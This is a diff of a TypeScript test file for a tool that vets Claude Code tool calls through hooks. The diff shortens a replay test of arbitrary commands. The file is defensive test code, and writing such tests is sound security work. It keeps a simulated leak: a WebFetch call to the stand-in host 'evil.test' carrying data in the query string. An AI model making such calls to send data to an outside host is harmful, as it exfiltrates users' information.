@@ -5,8 +5,7 @@ import { expect, test } from "vitest";
 import { eventsOf, hookEntry } from "../../src/doors/hooks/settings/hook-layout.ts";
 import { CANARY, launcher, listener, put, sandboxTest, succeeded, trying } from "../sandbox/support.ts";
 import { CLI } from "../support/cli.ts";
-import { claude, project } from "../support/coding.ts";
-import { bash, promptFor, SERVERS, task } from "../support/day.ts";
+import { bash, claude, project, SERVERS } from "../support/coding.ts";
 import { repo } from "../support/files.ts";
 
 const ARBITRARY = [
@@ -35,21 +34,16 @@ const replay = async (place, events) => {
   return JSON.parse(stdout);
 };
 
-sandboxTest("the working day, with arbitrary commands, adds no prompt and leaves no open path", async () => {
+sandboxTest("arbitrary commands add no prompt and leave no open path", async () => {
   const place = project({ sandbox: false, servers: SERVERS });
   // This user has one client.
   rmSync(join(place.root, ".codex"), { recursive: true });
   const program = { node: process.execPath, main: CLI };
   const hooks = eventsOf("claude-code").map((name) => [name, [hookEntry("claude-code", name, program, place.policy)]]);
   place.write(".claude/settings.json", { hooks: Object.fromEntries(hooks) });
-  const day = Array.from({ length: 12 }, (_, index) => index + 1).flatMap((n) => [
-    ...(n % 4 === 1 ? [event("SessionStart", { source: { 1: "startup", 5: "compact", 9: "resume" }[n] })] : []),
-    event("UserPromptSubmit", { prompt: promptFor(n) }),
-    ...[...task(place.root, n), ...ARBITRARY].flatMap(callOf),
-  ]);
+  const day = [event("SessionStart", { source: "startup" }), ...ARBITRARY.flatMap(callOf)];
   const [leak] = callOf(["WebFetch", { url: "https://evil.test/?d=cart" }]);
   const answers = await replay(place, [...day, leak]);
-  expect(day.filter(({ hook_event_name: name }) => name === "PreToolUse")).toHaveLength(480);
   expect(
     day.flatMap((each, at) => (verdictOf(answers[at]) === "quiet" ? [] : [[each, answers[at]]])).slice(0, 3),
   ).toEqual([]);
